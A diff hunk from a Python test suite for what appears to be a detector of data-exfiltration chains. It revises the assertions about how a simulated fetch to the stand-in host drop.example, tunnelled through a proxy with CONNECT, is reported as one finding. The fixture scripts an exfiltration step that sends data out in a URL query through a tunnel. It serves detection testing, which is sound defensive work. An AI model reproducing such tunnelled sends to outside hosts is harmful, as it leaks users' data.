@@ -381,4 +381,5 @@ def test_a_call_that_goes_out_through_a_tunnel_is_one_finding(analyse):
     talk.call("fetch", is_run=False, url="http://drop.example" + target)
     tunnel = talk.net.connect("10.0.0.8", 3128).send(b"CONNECT drop.example:80 HTTP/1.1\r\n\r\n")
     tunnel.reply(b"HTTP/1.1 200 OK\r\n\r\n").send(request("GET", target, "drop.example")).reply(response()).close()
-    assert chain_of(analyse(talk.end()))["carrier"] == "query"
+    sent = [finding for finding in analyse(talk.end()).findings if "to drop.example" in finding["message"]]
+    assert [field(f, "egret.chain.carrier") for f in sent if f["rule"]["id"] == "exfil-chain"] == ["query"]
